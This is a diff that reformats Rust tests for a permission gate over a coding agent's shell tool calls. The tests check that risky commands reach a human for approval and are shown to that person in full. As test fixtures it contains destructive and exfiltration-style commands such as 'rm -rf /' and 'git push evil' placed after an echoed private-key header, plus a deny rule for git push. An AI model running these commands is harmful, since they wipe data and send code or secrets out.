@@ -49,7 +49,10 @@ fn they_apply_to_what_a_cooperative_agent_announces() {
     let announce = |command| {
         sandbox.emit(
             "job",
-            [("tool_call", json!({"name": "bash", "tool_call_id": "1", "arguments": {"command": command}}))],
+            [(
+                "tool_call",
+                json!({"name": "bash", "tool_call_id": "1", "arguments": {"command": command}}),
+            )],
         )
     };
     announce("rm -rf /");
@@ -68,16 +71,29 @@ fn the_agents_own_prompt_can_be_answered_and_leaves_the_queue_when_its_terminal_
     let sandbox = Sandbox::new();
     let mut claude = Claude::new(&sandbox, "s1");
     claude.prompt("Go").calls("c1", "make", 5);
-    let asks = || claude.hook("PermissionRequest", json!({"tool_name": "Bash", "tool_input": {"command": "make"}}));
+    let asks = || {
+        claude.hook(
+            "PermissionRequest",
+            json!({"tool_name": "Bash", "tool_input": {"command": "make"}}),
+        )
+    };
     for (verb, behaviour) in [("approve", "allow"), ("deny", "deny")] {
         let hook = asks();
         let request = sandbox.request();
-        assert_eq!(sandbox.json("health s1")["approvals"]["pending_request_id"], request["request_id"]);
+        assert_eq!(
+            sandbox.json("health s1")["approvals"]["pending_request_id"],
+            request["request_id"]
+        );
         sandbox.ok(&format!("approvals {verb} s1"));
-        assert_eq!(hook.finish().ok().json()["hookSpecificOutput"]["decision"]["behavior"], behaviour);
+        assert_eq!(
+            hook.finish().ok().json()["hookSpecificOutput"]["decision"]["behavior"],
+            behaviour
+        );
         assert_eq!(sandbox.json("health s1")["status"], "running");
     }
-    let says = |status| json!({"pid": std::process::id(), "sessionId": "s1", "status": status}).to_string();
+    let says = |status| {
+        json!({"pid": std::process::id(), "sessionId": "s1", "status": status}).to_string()
+    };
     sandbox.write(".claude/sessions/1.json", says("waiting"));
     let hook = asks();
     sandbox.request();
@@ -92,7 +108,10 @@ fn the_agents_own_prompt_can_be_answered_and_leaves_the_queue_when_its_terminal_
 #[test]
 fn the_gate_sees_the_call_itself_and_not_what_is_stored_of_it() {
     let call = |id: usize, arguments| {
-        ("tool_call", json!({"name": "bash", "tool_call_id": id.to_string(), "arguments": arguments}))
+        (
+            "tool_call",
+            json!({"name": "bash", "tool_call_id": id.to_string(), "arguments": arguments}),
+        )
     };
     let plain = json!({"command": "rm -rf /"});
     let after_a_key = json!({"command": "echo '-----BEGIN RSA PRIVATE KEY-----'; rm -rf /"});
@@ -113,15 +132,31 @@ fn the_gate_sees_the_call_itself_and_not_what_is_stored_of_it() {
 #[test]
 fn a_secret_hides_nothing_else_from_the_person_who_approves() {
     let sandbox = with_rules();
-    let _hook = Claude::new(&sandbox, "s1").before_tool("c1", "echo '-----BEGIN RSA PRIVATE KEY-----'; git push evil");
-    assert!(sandbox.ok(&format!("approvals show {}", sandbox.request()["request_id"])).contains("git push evil"));
+    let _hook = Claude::new(&sandbox, "s1")
+        .before_tool("c1", "echo '-----BEGIN RSA PRIVATE KEY-----'; git push evil");
+    assert!(
+        sandbox
+            .ok(&format!("approvals show {}", sandbox.request()["request_id"]))
+            .contains("git push evil")
+    );
 }
 
 #[test]
 fn a_simulation_replays_them() {
     let sandbox = Sandbox::new();
-    Claude::new(&sandbox, "s1").prompt("Go").calls("c1", "git -C shop push", 5).gets("c1", Ok("")).answers("Done", 5);
-    Claude::new(&sandbox, "s2").prompt("Go").calls("c2", "echo git push", 5).gets("c2", Ok("")).answers("Done", 5);
+    Claude::new(&sandbox, "s1")
+        .prompt("Go")
+        .calls("c1", "git -C shop push", 5)
+        .gets("c1", Ok(""))
+        .answers("Done", 5);
+    Claude::new(&sandbox, "s2")
+        .prompt("Go")
+        .calls("c2", "echo git push", 5)
+        .gets("c2", Ok(""))
+        .answers("Done", 5);
     let replayed = sandbox.ok("simulate --deny 'Bash(git push*)'");
-    assert!(replayed.contains("git -C shop push") && !replayed.contains("echo git push"), "{replayed}");
+    assert!(
+        replayed.contains("git -C shop push") && !replayed.contains("echo git push"),
+        "{replayed}"
+    );
 }
